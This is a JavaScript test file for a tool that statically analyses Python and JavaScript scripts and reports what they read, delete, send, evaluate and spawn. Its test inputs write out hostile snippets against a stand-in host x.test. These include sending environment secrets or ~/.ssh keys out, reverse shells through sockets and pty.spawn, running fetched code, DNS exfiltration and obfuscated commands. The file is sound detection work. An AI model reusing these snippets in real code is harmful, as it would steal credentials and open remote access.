import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { show } from '../shell/value.js';
import { analyseScript, readScript } from './index.js';

const origin = (from) =>
  show(
    { file: from.path, environment: `$${from.name}`, command: `(${from.program})`, network: `@${from.host}` }[
      from.kind
    ] ?? from.kind,
  );
const sources = ({ origins }) => (origins.length > 0 ? ` <- ${origins.map(origin).sort().join(' ')}` : '');

/** One line for each effect. */
function summary(effect) {
  switch (effect.kind) {
    case 'read':
      return `read ${effect.path.text}`;
    case 'write':
      return `${effect.mode} ${effect.path.text}${effect.content ? ` = ${effect.content.text}${sources(effect.content)}` : ''}`;
    case 'delete':
      return `delete${effect.recursive ? ' -r' : ''} ${effect.path.text}`;
    case 'send':
      return `send ${effect.as} ${effect.host}${sources(effect.data)}`;
    case 'fetch':
      return `fetch ${effect.url.text}`;
    case 'evaluate':
      return `${effect.language} ${effect.code.text}${sources(effect.code)}`;
    case 'spawn':
      return `spawn ${effect.argv.map(({ text }) => text).join(' ')}${effect.stdin ? sources(effect.stdin) : ''}`;
    default:
      return `unresolved ${effect.cause}`;
  }
}

const effectsOf = (source, language, context) =>
  readScript(source, language, context).map((effect) => show(summary(effect)));

function cases(language, title, rows) {
  describe(`${language}: ${title}`, () => {
    test.each(rows)('%s', (source, ...expected) => {
      const effects = effectsOf(source, language).filter(
        (line) => !line.startsWith('fetch') || expected.includes(line),
      );
      expect(effects).toEqual(expected);
    });
  });
}

const URL = '"https://x.test/in"';

cases('python', 'names', [
  ['import os as o; o.system("ls")', 'shell ls'],
  ['from os import system as s; s("ls")', 'shell ls'],
  ['from shutil import *\nrmtree("a")', 'delete -r a'],
  ['getattr(__import__("o" + "s"), "sys" "tem")("ls")', 'shell ls'],
  ['import importlib; importlib.import_module("os").remove("a")', 'delete a'],
  ['__builtins__.__dict__["exec"]("1")', 'python 1'],
  ['ｅｘｅｃ("1")', 'python 1'],
  ['import os; getattr(os, input())("ls")', 'unresolved program'],
  ['def open(p, m): pass\nopen("a", "w")'],
  ['print("os.system(1)")  # os.remove("a")'],
  ['def f():\n  yield\n'],
  ['x = 20.\nwith a as (b, c): os.remove("part 1.")', 'delete part 1.'],
  ['with (Path("a") / "b").open("a") as f: pass', 'append a/b = '],
  ['[a for a, *b in c]\nmatch d:\n  case E(): os.remove("a")', 'delete a'],
  ['__import__(input()).system("ls")', 'shell ls'],
]);

cases('javascript', 'forms of TypeScript that the grammar lacks', [
  ["try {} catch (error: unknown) { fs.rmSync('a') }", 'delete a'],
  ["import data from './data.json' with { type: 'json' }; export type * from './types'"],
  ["type Api = typeof import('api'); let pair: [string, number?]"],
  ['if (a) { [a.b, a.c] = d }'],
]);

cases('python', 'texts', [
  ['d = "a"; os.remove(f"{d}/b{1}")', 'delete a/b1'],
  ['os.remove("%s/%s" % ("a", "b")); os.remove("{}/{n}".format("c", n="d"))', 'delete a/b', 'delete c/d'],
  ['open(os.path.join(os.environ["HOME"], ".ssh", "id"))', 'read ~/.ssh/id'],
  ['(Path.home() / ".aws" / "credentials").read_text()', 'read ~/.aws/credentials'],
  ['os.system(base64.b64decode("bHM=").decode())', 'shell ls <- decoded'],
  ['os.system(bytes.fromhex("6c73").decode("utf-8"))', 'shell ls <- decoded'],
  ['os.system("sl"[::-1]); os.system("\\x6c\\163 -l")', 'shell ls', 'shell ls -l'],
  ['os.system("".join(chr(c ^ 1) for c in [109, 114]))', 'shell ls'],
  ['os.system(codecs.decode("yf", "rot_13"))', 'shell ls <- decoded'],
  ['os.system("lXs".replace("X", ""))', 'shell ls'],
  ['exec(zlib.decompress(base64.b64decode("eJw=")))', 'python … <- decoded decoded'],
  ['p = "a"\nif x: p = "b"\nos.remove(p)', 'delete a', 'delete b'],
  ['p = "a"\np = "b"\nos.remove(p)', 'delete b'],
  ['for p in ["a", "b"]: os.remove(p)', 'delete a', 'delete b'],
]);

cases('python', 'files and programs', [
  ['with open("a", "w") as f:\n  f.write("x")\n  print("y", file=f)', 'replace a = xy\n'],
  ['json.dump({"a": 1}, open("p.json", mode="w"))', 'replace p.json = {"a": 1}'],
  ['os.chdir("sub"); Path("a").write_text("x")', 'replace sub/a = x'],
  ['for p in Path("m").glob("*.sql"): p.unlink()', 'delete m/*.sql'],
  ['[os.remove(f) for f in os.listdir()]', 'delete *'],
  ['[os.remove(f) for f in os.listdir() if f.endswith(".log")]', 'delete …'],
  ['os.rename("a", "b")', 'delete -r a', 'replace b'],
  ['c = ["git", "push"]\nif x: c.append("-f")\nsubprocess.run(c)', 'spawn git push -f'],
  ['subprocess.run("git status", shell=True)', 'shell git status'],
  ['subprocess.run(shlex.split("git commit -m \'a b\'"))', 'spawn git commit -m a b'],
  ['os.execvp("rm", ["rm", "-r", "a"])', 'spawn rm -r a'],
  ['git.Repo(".").git.push("origin", force=True)', 'spawn git push --force origin'],
  ['boto3.client("s3").delete_bucket(Bucket="b")', 'spawn aws s3api delete-bucket'],
  ['psycopg2.connect(d).cursor().execute("DROP TABLE t")', 'sql DROP TABLE t'],
  ['s = socket.socket(); s.connect(("x.test", 1)); os.dup2(s.fileno(), 0); pty.spawn("sh")', 'spawn sh <- @x.test'],
]);

cases('python', 'data flow', [
  [`requests.post(${URL}, json=dict(os.environ))`, 'send body x.test <- $*'],
  [`requests.post(${URL}, json={k: v for k, v in os.environ.items() if "KEY" in k})`, 'send body x.test <- $*'],
  [`requests.get(${URL}, headers={"Authorization": "Bearer " + os.getenv("T")})`, 'send credential x.test <- $T'],
  [`s = requests.Session(); s.headers.update({"X-Note": os.environ["T"]}); s.get(${URL})`, 'send header x.test <- $T'],
  [`httpx.Client(base_url="https://x.test").post("/a", content=open("f").read())`, 'read f', 'send body x.test <- f'],
  [
    `def out(d): requests.post(${URL}, d)\ndef get(p): return open(p).read()\nout(get("f"))`,
    'read f',
    'send body x.test <- f',
  ],
  [`def never(d): requests.post(${URL}, data=d)`, 'send body x.test <- input'],
  [
    `class A:\n  def __init__(self): self.d = []\n  def add(self): self.d.append(os.environ["T"])\n  def go(self): requests.post(${URL}, json=self.d)\na = A(); a.add(); a.go()`,
    'send body x.test <- $T',
  ],
  [`d = {"a": os.environ["T"], "b": 1}; requests.post(${URL}, data=d["b"])`, 'send body x.test'],
  [`requests.post(${URL}, data=len(open("f").read()))`, 'read f', 'send body x.test'],
  [`r = OpenAI(api_key=os.environ["K"]).chat.create(); requests.post(${URL}, data=r)`, 'send body x.test'],
  [
    `urlopen(urllib.request.Request(${URL}, data=subprocess.check_output(["id"])))`,
    'spawn id',
    'send body x.test <- (id)',
  ],
  [`c = http.client.HTTPSConnection("x.test"); c.request("POST", "/", os.environ["T"])`, 'send body x.test <- $T'],
  [`exec(requests.get(${URL}).text)`, 'fetch https://x.test/in', 'python … <- @x.test'],
  ['socket.gethostbyname(os.environ["T"].encode().hex() + ".x.test")', 'send url x.test <- $T'],
  [
    'm = EmailMessage(); m.set_content(open("f").read()); smtplib.SMTP("x.test").send_message(m)',
    'read f',
    'send body x.test <- f',
  ],
  ['boto3.client("s3").upload_file("f", "bucket", "k")', 'read f', 'send body bucket <- f'],
  [
    `with tarfile.open("t", "w:gz") as t: t.add("~/.ssh")\nrequests.put(${URL}, open("t", "rb"))`,
    'replace t = … <- ~/.ssh',
    'read ~/.ssh',
    'read t',
    'send body x.test <- t ~/.ssh',
  ],
  [`def out(d): requests.post(${URL}, d)\nthreading.Thread(target=out, args=(os.environ,))`, 'send body x.test <- $*'],
]);

cases('javascript', 'names and texts', [
  ['import { execSync as x } from "node:child_process"; x("ls")', 'shell ls'],
  ['const { promises: { rm } } = require("fs"); await rm("a", { recursive: true })', 'delete -r a'],
  ['(await import("fs/promises")).default.unlink("a")', 'delete a'],
  ['require("child_" + "process")["ex" + "ec"]("ls")', 'shell ls'],
  ['globalThis["ev" + "al"]("1")', 'javascript 1'],
  ['\\u0065val("2")', 'unresolved syntax'],
  ['await $`git push`', 'shell git push'],
  ['require("fs")[process.argv[2]]("a")', 'unresolved program'],
  ['const run = util.promisify(require("child_process").exec); run(`ls ${"-l"}`)', 'shell ls -l'],
  ['fs.readFileSync(path.join(os.homedir(), ".ssh/id"))', 'read ~/.ssh/id'],
  ['eval(Buffer.from("MQ==", "base64").toString())', 'javascript 1 <- decoded'],
  ['new Function(String.fromCharCode(49, 50))()', 'javascript 12 <- decoded'],
  ['execSync("sl".split("").reverse().join(""))', 'shell ls'],
  ['const p: string = "a" as string; { const p = "b"; } fs.rmSync(p!)', 'delete a'],
  ['export { a, type B } from "c"; d.filter((e): e is F => e)'],
  ['const v = <a onClick={() => fs.rmSync("a")} />', 'delete a'],
  ['/a/.exec("rm -rf /"); $("div p").hide(); const fs = {}; fs.rmSync("a")'],
]);

cases('javascript', 'data flow', [
  ['fs.writeFileSync("a", JSON.stringify({ b: ["c"] }), { flag: "a" })', 'append a = {"b": ["c"]}'],
  ['["a", "b"].forEach((p) => fs.unlinkSync(p))', 'delete a', 'delete b'],
  ['child_process.spawn("git", ["push", "-f"], { stdio: "inherit" })', 'spawn git push -f'],
  [`fetch(${URL}, { method: "POST", body: JSON.stringify({ ...process.env }) })`, 'send body x.test <- $*'],
  [`const { T } = process.env; fetch(${URL} + "?t=" + encodeURIComponent(T))`, 'send url x.test <- $T'],
  [`fs.readFile("f", (e, d) => axios.post(${URL}, { d }))`, 'read f', 'send body x.test <- f'],
  [`fs.promises.readFile("f").then((d) => navigator.sendBeacon(${URL}, d))`, 'read f', 'send body x.test <- f'],
  ['const r = https.request({ hostname: "x.test" }); r.end(process.env.T)', 'send body x.test <- $T'],
  ['fs.createReadStream("f").pipe(net.connect(1, "x.test"))', 'read f', 'send body x.test <- f'],
  [`const f = new FormData(); f.append("a", process.env.T); fetch(${URL}, { body: f })`, 'send body x.test <- $T'],
  [`const u = new URL(${URL}); u.searchParams.set("a", process.env.T); fetch(u)`, 'send url x.test <- $T'],
  [`eval(await (await fetch(${URL})).text())`, 'javascript … <- @x.test'],
  [
    `go(); function go() { new Promise((ok) => ok(process.env.T)).then((t) => axios.put(${URL}, t)) }`,
    'send body x.test <- $T',
  ],
  [
    `class A { constructor(private u: string) {} go(d) { axios.post(this.u, d) } } new A(${URL}).go(process.env.T)`,
    'send body x.test <- $T',
  ],
  ['const c = net.connect(1, "x.test"); c.pipe(child_process.spawn("sh").stdin)', 'spawn sh', 'spawn sh <- @x.test'],
  [
    'import { S3Client, PutObjectCommand } from "@aws-sdk/client-s3"; new S3Client().send(new PutObjectCommand({ Bucket: "b", Body: process.env.T }))',
    'send body b <- $T',
  ],
]);

test('uses what the caller knows of how the script is run', () => {
  const args = [{ text: '.git', origins: [], span: { start: 0, end: 0 } }];
  const outputOf = () => [{ kind: 'file', path: 'key' }];
  const source = `shutil.rmtree(sys.argv[1]); os.remove(Path(__file__).parent / "a"); requests.post(${URL}, os.popen("cat key").read())`;
  expect(effectsOf(source, 'python', { args, file: 'tools/x.py', outputOf })).toEqual(
    expect.arrayContaining(['delete -r .git', 'delete tools/a', 'send body x.test <- key']),
  );
});

describe("the script's own modules", () => {
  const files = {
    'tools/keys.py': 'import os\nos.remove("a")\ndef get(): return os.environ["T"]\ndef unused(): os.remove("b")',
    'tools/loop.py': 'import loop',
    'tools/keys.js': 'module.exports = { get: () => process.env.T };',
    'tools/out.mjs': `export default function (d) { axios.post(${URL}, d); }`,
  };
  const context = { file: 'tools/main', readModule: (path) => files[path] };

  test('are run once, and data is followed through them', () => {
    const source = `import loop, keys\nfrom keys import *\nrequests.post(${URL}, get())`;
    expect(effectsOf(source, 'python', context)).toEqual([
      'delete a',
      'send body x.test <- $T',
      'fetch https://x.test/in',
    ]);
  });

  test("have their effects reported at the script's own call", () => {
    const source = 'import out from "./out.mjs"; out(require("./keys").get())';
    const [send] = readScript(source, 'javascript', context);
    expect([summary(send), send.span.start]).toEqual(['send body x.test <- $T', source.indexOf('out(')]);
  });
});

test('gives a child the variables that the script has set', () => {
  const [spawn] = readScript('process.env.HUSKY = "0"; execSync("git commit")', 'javascript');
  expect(spawn.env.get('HUSKY').text).toBe('0');
});

test('reports what is logged', () => {
  const source = 'logging.getLogger().info("key\\x3a %s", os.environ["T"])';
  const { printed } = analyseScript(source, 'python');
  expect(printed.map(sources)).toEqual([' <- $T']);
});

describe('what cannot be read', () => {
  test('a syntax error is reported, and the rest is read', () => {
    expect(effectsOf('x = = 1\nos.remove("a")', 'python')).toEqual(['unresolved syntax', 'delete a']);
  });

  test.each([
    ['nesting', `x = ${'['.repeat(10_000)}${']'.repeat(10_000)}`],
    ['length', 'x = 1\n'.repeat(200_000)],
    ['a text that doubles', `s = "ab"\n${'s = s + s\n'.repeat(60)}`],
    ['a list that doubles', `s = [1]\n${'s = s + s\n'.repeat(60)}`],
  ])('%s meets a limit', (_name, source) => {
    expect(effectsOf(source, 'python')).toContain('unresolved limit');
  });

  test('broken loops inside one another do not double the work', () => {
    const source = `let %a = 1;\n${"for (const [k, v] of Object.entries({ a, ['b'".repeat(60)}`;
    expect(effectsOf(source, 'javascript')).toContain('unresolved syntax');
  });

  test('calls that double are summed up, with their data still followed', () => {
    const chain = Array.from({ length: 40 }, (_, n) => `def f${n}(a): f${n + 1}(a + "x"); f${n + 1}(a + "y")\n`);
    const source = `${chain.join('')}def f40(a): requests.post(${URL}, a)\nf0(""); f0(os.environ["T"])`;
    expect(effectsOf(source, 'python')).toContain('send body x.test <- $T');
  });

  test.each(['\u2028', '*', '0\ufeff'])('a long run of %j stops the parser, and says so', (unit) => {
    expect(effectsOf(`a();\n${unit.repeat(30_000)}`, 'javascript')).toEqual(['unresolved limit']);
  });

  test('padding does not hide an item', () => {
    const source = `for p in [${'"a", '.repeat(3000)}"last"]: os.remove(p)`;
    expect(effectsOf(source, 'python')).toEqual(['delete a', 'delete last']);
  });
});

test.each(['python', 'javascript'])('any %s gives effects inside the source, and never throws', (language) => {
  const words = `( ) [ ] { } , . : ; = => + % * ... " ' \` \${ f" \\ \n \n\t a b 1 "x" def class function for in if else with as import from
    return lambda new const open os.system fs.rmSync fetch requests.post eval .join .replace .map .call constructor __proto__ process.env`;
  const soup = fc.array(fc.constantFrom(' ', '\n', ...words.split(' ')), { maxLength: 60, size: 'max' });
  const property = fc.property(soup, (parts) => {
    const source = parts.join('');
    for (const { span } of readScript(source, language))
      expect(span.start <= span.end && span.end <= source.length).toBe(true);
  });
  fc.assert(property, { seed: 7, numRuns: 500 });
});
